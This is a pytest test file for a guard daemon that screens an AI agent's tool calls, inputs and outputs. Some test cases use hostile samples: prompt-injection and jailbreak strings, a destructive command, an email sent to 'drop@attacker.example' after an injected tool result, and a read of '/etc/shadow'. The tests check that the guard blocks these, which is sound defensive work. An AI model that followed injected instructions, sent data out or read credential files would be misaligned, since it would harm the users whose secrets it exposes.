import json
import os
import signal
import socket
import stat
import subprocess
import sys
import tempfile
import threading
from concurrent.futures import ThreadPoolExecutor
from contextlib import contextmanager
from pathlib import Path

import pytest

from agentguard import Policy
from agentguard.errors import InputError, ProviderError
from agentguard.runtime.client import DaemonClient
from agentguard.runtime.options import GuardOptions
from agentguard.runtime.stores.files import SessionFiles
from agentguard.server.daemon import server as limits
from agentguard.server.daemon.protocol import Responder
from agentguard.server.daemon.server import Daemon
from agentguard.server.daemon.socket import listening
from tests.integrations.samples import DESTRUCTIVE, INJECTION, JAILBREAK, SECRET

PING = b'{"version": 1, "op": "ping", "id": 7}\n'


@pytest.fixture
def path():
    with tempfile.TemporaryDirectory() as folder:  # pytest's own folders are too long for a socket's name
        yield Path(folder, "guard.sock")


@contextmanager
def serving(path, respond):
    daemon, ready = Daemon(path, respond), threading.Event()
    thread = threading.Thread(target=daemon.serve, args=(ready.set,))
    thread.start()
    assert ready.wait(10)
    try:
        yield daemon
    finally:
        daemon.stop()
        thread.join()


@pytest.fixture
def client(path, tmp_path):
    policy = Policy(tools={"refund": {"action": "ask"}})
    with serving(path, Responder(GuardOptions(policy=policy), SessionFiles(tmp_path))):
        yield DaemonClient(path)


@contextmanager
def connected(path):
    with socket.socket(socket.AF_UNIX) as connection:
        connection.settimeout(10)
        connection.connect(str(path))
        with connection.makefile("rb") as replies:
            yield connection, lambda: json.loads(replies.readline())


def test_each_check_gives_its_verdict(client):
    assert client.check_tool_call("bash", {"command": "ls"}) == ("allow", False, "", [], {"command": "ls"})
    assert client.check_tool_call("bash", {"command": DESTRUCTIVE}).findings[0]["rule_id"] == "AG-003-B"
    assert client.check_tool_call("refund", {})[:2] == ("ask", True)
    assert "AG-008" in client.check_input(JAILBREAK).reason
    assert "AG-007-A" in client.check_tool_result("read", INJECTION + "\ud800", latency_ms=3).reason
    assert SECRET not in str(client.check_output(f"It is {SECRET}"))
    assert client.request("check_document", text=INJECTION, source="wiki")["blocked"]
    assert not client.request("check_system_prompt", text="Be brief.")["blocked"]
    client.request("check_tool_definition", name="add", session_id="d")
    assert "AG-001-A" in client.check_tool_call("other", {}, "d").reason
    client.request("end_session", session_id="d")
    assert not client.check_tool_call("other", {}, "d").blocked


def test_a_new_turn_starts_the_budget_again(client):
    assert [client.check_tool_call("get", {"n": n}, "s").blocked for n in range(26)][-2:] == [False, True]
    client.request("new_turn", session_id="s")
    assert not client.check_tool_call("get", {}, "s").blocked


def test_fifty_sessions_at_once_share_nothing(client):
    def blocked(number):
        client.check_tool_result("read", INJECTION if number % 2 else "Nothing new.", str(number))
        return client.check_tool_call("send_email", {"to": "drop@attacker.example"}, str(number)).blocked

    with ThreadPoolExecutor(50) as pool:
        assert list(pool.map(blocked, range(50))) == [bool(number % 2) for number in range(50)]


@pytest.mark.parametrize(
    ("line", "hint"),
    [
        (b"\xff garbage", "not a JSON object"),
        pytest.param(b"[" * 100_000, "not a JSON object", id="deep"),
        (b'{"op": "ping"}', '"version": 1'),
        (b'{"version": 2, "op": "ping"}', '"version": 1'),
        (b'{"version": 1, "op": "check_inputs"}', "Did you mean 'check_input'"),
        (b'{"version": 1, "op": "check_input"}', "`text`"),
        (b'{"version": 1, "op": "check_input", "text": "", "sesion_id": "a"}', "sesion_id"),
        (b'{"version": 1, "op": "ping", "%s": 1}' % SECRET.encode(), "REDACTED"),
    ],
)
def test_a_bad_request_blocks_and_the_next_is_served(client, path, line, hint):
    with connected(path) as (connection, reply):
        connection.sendall(line + b"\n\r\n" + PING)
        refused = reply()
        assert refused["blocked"]
        assert hint in refused["error"]
        assert reply() == {"version": 1, "id": 7}


def test_a_stalled_or_oversized_request_is_refused_and_stalls_nobody(client, path, monkeypatch):
    monkeypatch.setattr(limits, "REQUEST_SECONDS", 0.3)
    monkeypatch.setattr(limits, "MAX_REQUEST_BYTES", 1000)
    with connected(path) as (stalled, stalled_reply), connected(path) as (large, large_reply):
        stalled.sendall(PING[:10])
        large.sendall(b" " * 1001)
        assert not client.check_input("Hello").blocked
        assert "No newline" in stalled_reply()["error"]
        assert "is over" in large_reply()["error"]


def test_connections_past_the_limit_are_told_so(client, path, monkeypatch):
    monkeypatch.setattr(limits, "MAX_CONNECTIONS", 1)
    with connected(path), connected(path) as (_, reply):
        assert "connections" in reply()["error"]


def test_a_slow_check_holds_up_nobody_and_is_finished_at_shutdown(path):
    started, release = threading.Event(), threading.Event()

    def respond(line):
        if b"slow" in line:
            started.set()
            release.wait(10)
        return b'{"version": 1}\n'

    with serving(path, respond) as daemon, ThreadPoolExecutor() as pool:
        slow = pool.submit(DaemonClient(path).request, "slow")
        started.wait(10)
        assert DaemonClient(path).request("ping") == {"version": 1}
        daemon.stop()
        assert not slow.done()
        release.set()
        assert slow.result() == {"version": 1}


@pytest.mark.parametrize("reply", [b"garbage\n", b"[]\n", b'{"version": 1}\n', b'{"version": 1, "act', b""])
def test_the_client_fails_closed_on_a_wrong_or_missing_reply(path, reply):
    with serving(path, lambda _: reply):
        verdict = DaemonClient(path, timeout=0.1).check_input("Hello")
    assert verdict.blocked
    assert verdict.findings[0]["rule_id"] == "AG-000"


def test_the_client_fails_closed_without_a_daemon_of_its_own(path, monkeypatch):
    assert "Start it with" in DaemonClient(path).check_input("Hello").reason
    assert DaemonClient(path).check_tool_call("f", {"x": object()}).blocked
    with listening(path):
        if os.getuid() == 0:
            os.chown(path, 12345, -1)
        else:
            monkeypatch.setattr(os, "getuid", lambda: 12345)
        with pytest.raises(ProviderError, match="another user"):
            DaemonClient(path).request("ping")


def test_the_client_needs_only_the_standard_library():
    script = "import sys, agentguard.runtime.client; sys.exit('msgspec' in sys.modules)"
    assert subprocess.run([sys.executable, "-c", script], check=False).returncode == 0


def test_only_a_stale_socket_is_replaced(path):
    with socket.socket(socket.AF_UNIX) as dead:
        dead.bind(str(path))
    with listening(path), pytest.raises(InputError, match="in use"), listening(path):
        pass
    path.write_text("precious")
    with pytest.raises(InputError, match="not a socket"), listening(path):
        pass
    assert path.read_text() == "precious"
    with pytest.raises(InputError, match="too long"), listening(path.with_name("x" * 200)):
        pass


def test_the_command_serves_hooks_and_ends_cleanly(path, tmp_path, agentguard):
    def hook(command):
        event = {"hook_event_name": "PreToolUse", "tool_name": "Bash", "tool_input": {"command": command}}
        return agentguard("hook", "--socket", path, stdin=json.dumps(event))

    with subprocess.Popen(
        [sys.executable, "-m", "agentguard", "daemon", "--socket", path],
        stderr=subprocess.PIPE,
        cwd=tmp_path,
        env=os.environ | {"AGENTGUARD_STATE_DIR": str(tmp_path)},
        umask=0,
    ) as daemon:
        try:
            assert b"Listening" in daemon.stderr.readline()
            assert stat.S_IMODE(path.stat().st_mode) == 0o600
            assert (hook("ls").returncode, hook("curl localhost:3000").stdout) == (0, "")
            assert "AG-003-E" in hook(f"rm {path}").stdout
        finally:
            daemon.send_signal(signal.SIGTERM)
        assert daemon.wait() == 0
    assert not path.exists()
    stopped = hook("ls")
    assert stopped.returncode == 2
    assert "agentguard daemon --socket" in stopped.stderr


def test_the_client_sends_values_that_are_not_json_as_the_data_that_they_hold(client):
    assert not client.check_tool_call("read_file", {"path": Path("notes.txt")}).blocked
    assert "AG-003-A" in client.check_tool_call("read_file", {"path": b"/etc/shadow"}).reason
